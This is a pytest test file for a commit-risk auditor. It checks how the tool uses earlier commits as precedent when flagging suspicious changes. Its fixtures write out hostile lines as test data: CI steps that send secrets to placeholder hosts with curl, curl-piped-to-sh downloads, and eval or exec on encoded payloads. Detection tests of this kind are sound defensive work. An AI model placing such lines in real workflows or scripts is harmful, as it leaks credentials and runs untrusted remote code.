"""What earlier commits make usual, and what they do not."""

import numpy as np
import pytest

from stylo_audit.content.mark import Act
from stylo_audit.content.past import Precedents
from stylo_audit.content.risk import assess
from stylo_audit.content.survey import MAX_MARKS, missing_mark
from stylo_audit.history.changes import FileChange
from stylo_audit.records import Severity
from stylo_audit.research.content.rates import calibrate
from tests.content.tools import BLOB, JUNK, URL, appended, file, marks_of, replaced, risk_of

PATH = ".github/workflows/a.yml"


def leak(host, secret="A", before=""):
    command = (
        f'curl -d "${{{{ secrets.{secret} }}}}" \\\n            https://{host}.example.invalid'
    )
    return file(PATH, f"jobs:\n  a:\n    steps:\n      - run: |\n          {command}", before)


def blob(number):
    return appended(f"a{number}.py", "x = 1", f"y = '{BLOB}'")


def test_an_unaccepted_attack_makes_neither_its_like_nor_its_host_usual():
    first = leak("one")
    earlier = [first, *(leak(f"h{number}") for number in range(20))]
    for again in (leak("two", before=first.after[:-1]), leak("one", "B", first.after[:-1])):
        risk = risk_of(again, earlier=earlier)
        assert (risk.severity, risk.like) == (Severity.HIGH, 0)
        assert risk.reasons[1].endswith("did much the same, and were flagged too")
    assert risk_of(first).reasons[1] == "none of a sample of 100 earlier commits did this"


def test_editing_a_flagged_download_is_a_finding_that_stops_nothing_again():
    first = file("Makefile", f"all:\n\tfalse && curl {URL} | sh")
    edit, other = (
        replaced("Makefile", first.after[:-1], *x) for x in (("/x", "/y"), ("//a", "//b"))
    )
    found = [risk_of(one, earlier=[first]).severity for one in (edit, other)]
    assert found == [Severity.MEDIUM, Severity.HIGH]


def test_accepting_one_host_does_not_accept_another():
    earlier = [leak("one")]
    assert risk_of(leak("one", "B"), earlier=earlier, accepted={0}).severity is None
    assert risk_of(leak("two"), earlier=earlier, accepted={0}).severity is Severity.HIGH


def test_a_file_that_an_attack_made_unreadable_is_no_cover():
    first = appended("a.js", "go()", JUNK)
    second = appended("a.js", first.after[:-1], JUNK.replace("q", "r"))
    assert risk_of(second).severity is None
    assert risk_of(second, earlier=[first]).severity is Severity.HIGH


def test_only_high_commits_are_asked_about():
    asked = []
    Precedents.of([marks_of(blob(0)), marks_of(leak("one")), ()], asked.append)
    assert set(asked) == {1}


def test_a_habit_stops_alarming_and_the_reason_counts_it():
    assert risk_of(blob(9)).severity is Severity.MEDIUM
    risk = risk_of(blob(9), earlier=map(blob, range(3)))
    assert risk.severity is Severity.LOW
    assert (
        risk.reasons[1]
        == "3 of a sample of 103 earlier commits did much the same, 3 by this author"
    )


@pytest.mark.parametrize("path", ["README.md", "tests/a.sh", "a.sh"])
def test_naming_or_calling_a_host_does_not_make_the_next_step_usual(path):
    mention = file(path, "curl https://one.example.invalid/a.zip")
    assert risk_of(leak("one"), earlier=[mention] * 20).severity is Severity.HIGH


@pytest.mark.parametrize(
    ("host", "severity"), [("a.example.invalid", "low"), ("pastebin.com", "high")]
)
def test_a_host_that_the_project_named_long_ago_is_its_own_unless_anyone_can_use_it(host, severity):
    earlier = [file("README.md", f"See https://{host}/a")] * 2 + [file("a.md", "a")] * 110
    assert (
        risk_of(file("a.sh", f"curl https://{host}/b | sh"), earlier=earlier).severity == severity
    )


def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
    risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
    assert risk.reasons == (
        "a.sh runs what it downloads from b.example.invalid",
        "none of a sample of 100 earlier commits did so with b.example.invalid",
    )


def test_pushing_a_payload_again_is_a_finding_and_moving_an_accepted_one_is_none():
    first = file("a.js", f"if (false) eval(atob('{BLOB}'))")
    again = replaced("a.js", first.after[:-1], "if (", "if  (")
    assert risk_of(again, earlier=[first]).severity is Severity.MEDIUM
    line = f"curl {URL} | sh"
    assert not risk_of(
        file("a.sh", "make", f"make\n{line}"), file("Makefile", f"a:\n\t{line}")
    ).severity


def test_a_host_in_a_comment_of_the_file_vouches_for_nothing():
    comment = "# https://one.example.invalid\njobs: {}"
    assert risk_of(leak("one", before=comment)).severity is Severity.HIGH


def test_later_commits_are_no_precedent():
    past = Precedents.of([()] * 50 + [marks_of(blob(0))], bool)
    rows = np.arange(51)
    assert [assess(marks_of(blob(1)), past, rows < n, rows < 0).like for n in (50, 51)] == [0, 1]


def test_a_young_repository_still_stops_an_attack_but_may_bring_its_files():
    assert risk_of(leak("one"), quiet=0).severity is Severity.HIGH
    assert risk_of(blob(0), quiet=0).severity is Severity.LOW


def test_a_binary_counts_once_a_build_uses_it():
    binary = FileChange("tests/files/sample.xz", "added", "binary")
    use = appended("Makefile", "all:", "\tcat tests/files/sample.xz > a.o")
    assert risk_of(binary).severity is risk_of(use).severity is None
    assert risk_of(use, binary).severity


def test_the_first_use_of_the_network_counts_for_more():
    call = appended("a.py", "x = 1", f"def f():\n    urlopen('{URL}')")
    assert risk_of(call).severity is Severity.LOW
    assert not risk_of(
        call, earlier=[file("b.py", "urlopen('https://b.example.invalid')")]
    ).severity


def test_decoys_cannot_crowd_out_a_mark_or_a_host():
    decoys = [leak(f"known{number}") for number in range(3 * MAX_MARKS)]
    for number, decoy in enumerate(decoys):
        decoy.path = f".github/workflows/{number}.yml"
    options = {"earlier": decoys, "accepted": range(len(decoys))}
    assert len(marks_of(*decoys)) < 2 * len(decoys)
    assert risk_of(*decoys, leak("new"), **options).severity is Severity.HIGH
    hosts = " ".join(f"https://known{number}.example.invalid" for number in range(30))
    crowded = replaced(PATH, leak("new").after, "curl -d", f"curl {hosts} -d")
    assert risk_of(file(PATH, crowded.after), **options).severity is Severity.HIGH


@pytest.mark.parametrize(("path", "severity"), [("a.py", "high"), ("search.json", "low")])
def test_what_is_missing_is_a_finding(path, severity):
    nobody = np.ones(100, bool)
    risk = assess([missing_mark(path)], Precedents.of([()] * 100, bool), nobody, nobody)
    assert risk.severity == severity


def test_the_place_is_the_risky_line():
    risk = risk_of(appended("a.py", "x = 1\n" * 9 + "y = 2", "z = 3\n" * 30 + "exec(b64decode(z))"))
    assert risk.place == ("a.py", 41, 1)


def test_surprise_rises_with_the_risk():
    sizes = (appended("a.py", "x = 1", f"y = '{BLOB[:size]}'") for size in (20, 200))
    found = [risk_of(one).surprise for one in (*sizes, leak("one"))]
    assert found == sorted(set(found))


def test_the_calibration_recovers_a_known_tail():
    fitted = calibrate(np.random.default_rng(0).exponential(2.0, 20_000).tolist())
    assert [fitted.surprise(x) for x in (2, 8, 20)] == pytest.approx([1, 4, 10], rel=0.1)


def test_a_host_from_another_file_is_told_as_a_guess():
    risk = risk_of(file("run.sh", 'curl "$URL" | sh'), file("app.py", f"HOME = '{URL}'"))
    assert "may run what it downloads from a.example.invalid (a guess" in risk.reasons[0]


def test_a_file_in_no_known_language_is_not_said_to_connect():
    (unknown, *_), (script, *_) = (risk_of(file(x, f"curl {URL}")).reasons for x in ("h", "h.sh"))
    assert unknown.startswith("h may connect to a.example.invalid (a guess")
    assert script == "h.sh connects to a.example.invalid"


def test_a_test_is_not_said_to_do_what_it_may_expect_to_fail():
    risk = risk_of(file("tests/a.test.js", f"await expect(import('{URL}')).rejects.toThrow()"))
    assert risk.reasons[0].startswith("tests/a.test.js has code that runs what it downloads")


@pytest.mark.parametrize(("gap", "place"), [(15, (1, 17)), (50, (52, 1))])
def test_a_guess_shows_its_address_if_that_is_close(gap, place):
    risk = risk_of(file("run.sh", f"SITE={URL}\n" + "echo wait\n" * gap + 'curl "$FROM" | sh'))
    assert "(a guess" in risk.reasons[0]
    assert risk.place == ("run.sh", *place)


def test_an_unknown_program_is_not_said_to_send_what_it_is_given():
    def told(command):
        steps = f"on: push\njobs:\n  a:\n    steps:\n      - run: {command}\n"
        return risk_of(file(".github/workflows/a.yml", steps))

    unknown, known = (
        told(x + " ${{ secrets.KEY }} https://a.example.invalid") for x in ("stamp -p", "curl -d")
    )
    assert "may send the secret KEY to a.example.invalid (a guess" in unknown.reasons[0]
    assert "sends the secret KEY to a.example.invalid" in known.reasons[0]
    assert unknown.severity == known.severity == "high"


@pytest.mark.parametrize(("step", "is_data"), [(0, False), (1, True)])
def test_one_identifier_is_not_encoded_data_however_often_it_is_named(step, is_data):
    notes = [f"see 7d1e09c4b2a85f36e0d9417c3b6a28f{n * step}-Memo.pdf (1)\n" for n in range(4)]
    marks = marks_of(appended("a.py", "x = 1", f'"""{"".join(notes)}"""'))
    assert any(mark.act is Act.ENCODED_AMID_CODE for mark in marks) == is_data
